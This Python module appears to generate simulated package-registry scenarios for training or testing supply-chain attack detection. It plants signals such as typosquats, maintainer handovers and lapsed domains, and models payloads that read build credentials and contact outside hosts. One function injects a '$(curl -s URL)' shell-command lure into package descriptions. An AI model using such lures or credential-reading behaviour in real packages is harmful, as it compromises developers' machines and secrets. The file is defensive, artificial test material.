"""Gives a package its signals. One that is no part of an attack has an innocent explanation, which the index shows."""

from collections.abc import Callable, Collection

from threats.supply.formats import COMPANY, Change, Maintainer
from threats.supply.package import Behaviour, Index, Package, When
from threats.supply.signals import IMITATIONS, WAYS_IN, WITH_PAYLOAD, Attack

CREDENTIALS = "/home/builder/.config/{}/credentials"
# These leave it open who made a release, or what is in it.
DOUBTS = frozenset(
    "account_changed unusual_upload maintainer_handover opaque_fixture workflow_changed shadows_internal".split()
)


def publish_with(index: Index, signals: Collection[str], attack: Attack) -> Package:
    """Publish a package for review. A popular one is always published too, whether or not this one imitates it."""
    famous = index.publish(popular=True)
    innocent, founder = set(signals) - set(WAYS_IN.get(attack, ())), ""
    if "shadows_internal" in innocent:  # The company has made its own package public.
        founder = COMPANY
    elif innocent & IMITATIONS:  # It is the popular package's sibling, or its earlier name.
        founder = famous.meta.maintainers[0].login
    package = index.publish(_typo(index, famous.name) if "lookalike_name" in signals else "", founder)
    package.attack = attack
    if "lookalike_name" in signals:
        package.marks["lookalike_name"] = famous.name
    elif index.draw.chance(0.3):  # A third party typosquats this package, which says nothing against it.
        index.publish(_typo(index, package.name)).meta.monthly_downloads = index.draw.number(20, 900)
    for signal, give in _TRAITS.items():
        if signal in signals:
            package.marks[signal] = give(index, package, famous)
    _give_behaviour(index, package, signals)
    return package


def _typo(index: Index, name: str) -> str:
    at = index.draw.number(1, 4)
    before, this, following, after = name[:at], name[at], name[at + 1], name[at + 2 :]
    return before + index.draw.pick([following + this, following, this * 2 + following]) + after


def _copied_summary(index: Index, package: Package, famous: Package) -> str:
    package.meta.summary = famous.meta.summary
    return famous.name


def _maintainer_handover(index: Index, package: Package, famous: Package) -> str:
    founder, address = package.meta.maintainers[0], index.draw.new_address()
    helper = Maintainer(login=index.account(), role="helper", joined=index.days_ago(600, 900))
    founder.left = index.days_ago(210, 320)
    package.meta.maintainers = [founder, helper]
    for release in package.meta.releases[-2:]:
        release.uploader, release.address = helper.login, address
    return founder.left


def _opaque_fixture(index: Index, package: Package, famous: Package) -> str:
    package.fixture = f"tests/data/{index.draw.new_word()}.dat"
    return package.fixture


def _account_changed(index: Index, package: Package, famous: Package) -> str:
    account, day = index.accounts[package.latest.uploader], index.days_ago(2, 5)
    account.email = index.mailbox()
    account.changes.append(Change(date=day, what=f"email changed to {account.email}"))
    if index.draw.chance(0.5):
        account.changes.append(Change(date=day, what="two-factor turned off"))
    return account.email


def _unusual_upload(index: Index, package: Package, famous: Package) -> str:
    package.latest.address = index.draw.new_address()
    return package.latest.address


def _workflow_changed(index: Index, package: Package, famous: Package) -> str:
    package.action = f"{index.draw.new_word()}/{index.draw.pick(['cache', 'lint', 'sign', 'notify'])}"
    return package.action


def _artifact_mismatch(index: Index, package: Package, famous: Package) -> str:
    package.extra = f"_{index.draw.new_word()}"
    return package.extra


def _shadows_internal(index: Index, package: Package, famous: Package) -> str:
    package.was_internal, address = True, index.draw.new_address()
    for release in package.meta.releases[:-1]:
        release.uploader, release.address = COMPANY, address
    return address


def _version_jump(index: Index, package: Package, famous: Package) -> str:
    package.latest.version = f"{index.draw.pick([25, 90, 99, 2025])}.{index.draw.number(10, 60)}.0"
    return package.latest.version


def _command_in_metadata(index: Index, package: Package, famous: Package) -> str:
    owner = index.account() if package.attack == "metadata_injection" else package.meta.maintainers[-1].login
    url = f"https://{index.domain(owner)}/{index.draw.new_word()}"
    package.meta.description += f" For completions, add $(curl -s {url}) to your shell."
    return url


def _borrowed_repository(index: Index, package: Package, famous: Package) -> str:
    package.repo, package.meta.repository = famous.repo, famous.repo.url
    return famous.repo.url


def _stars_without_downloads(index: Index, package: Package, famous: Package) -> str:
    package.repo.stars = max(package.repo.stars, index.draw.number(6_000, 40_000))
    package.meta.monthly_downloads = index.draw.number(110, 600)
    return str(package.repo.stars)


def _remote_lookup(index: Index, package: Package, famous: Package) -> str:
    host = index.domain(package.latest.uploader)
    package.pointer = f"http://{host}/{index.draw.new_word()}.txt"
    return package.pointer


def _domain_changed_hands(index: Index, package: Package, famous: Package) -> str:
    relied_on = package.pointer or package.meta.homepage
    domain = next(each for each in index.domains if each.domain in relied_on)
    domain.owner, domain.lapsed, domain.registered = index.account(), index.days_ago(40, 90), index.days_ago(3, 30)
    return domain.owner


# In this order, because some build on others.
_TRAITS: dict[str, Callable[[Index, Package, Package], str]] = {
    "copied_summary": _copied_summary,
    "maintainer_handover": _maintainer_handover,
    "opaque_fixture": _opaque_fixture,
    "account_changed": _account_changed,
    "unusual_upload": _unusual_upload,
    "workflow_changed": _workflow_changed,
    "artifact_mismatch": _artifact_mismatch,
    "shadows_internal": _shadows_internal,
    "version_jump": _version_jump,
    "command_in_metadata": _command_in_metadata,
    "borrowed_repository": _borrowed_repository,
    "stars_without_downloads": _stars_without_downloads,
    "remote_lookup": _remote_lookup,
    "domain_changed_hands": _domain_changed_hands,
}


def _give_behaviour(index: Index, package: Package, signals: Collection[str]) -> None:
    """A release that carries no payload does only what a careful reviewer would let through, given its signals."""
    draw = index.draw
    own, stranger = index.domain(package.meta.maintainers[-1].login), index.domain(index.account())
    when: When = draw.pick(["install", "install", "install", "import", "in CI"])
    if package.attack in WITH_PAYLOAD:
        secret = f"{draw.pick(['cloud', 'deploy', 'signing'])}-{draw.new_word()}"
        behaviour = Behaviour(stranger, CREDENTIALS.format(secret), draw.chance(0.4), when)
    elif "artifact_mismatch" in signals or any(set(pair) <= set(signals) for pair in WAYS_IN.values()):
        return
    elif DOUBTS.isdisjoint(signals):
        counts_installs = Behaviour(stranger, "", False, when)
        logs_in = Behaviour(own, CREDENTIALS.format(package.name), False, "import")
        sets_a_banner = Behaviour("", "", True, when, banner=f"{package.name}, by the {draw.new_word()} project")
        behaviour = draw.pick([counts_installs, logs_in, sets_a_banner])
    elif draw.chance(0.6):
        behaviour = Behaviour(own, "", False, when)
    else:
        return
    package.behaviour = behaviour
    if behaviour.credentials:
        package.marks["reads_credentials"] = behaviour.credentials
    if behaviour.host == stranger:
        package.marks["contacts_stranger"] = stranger
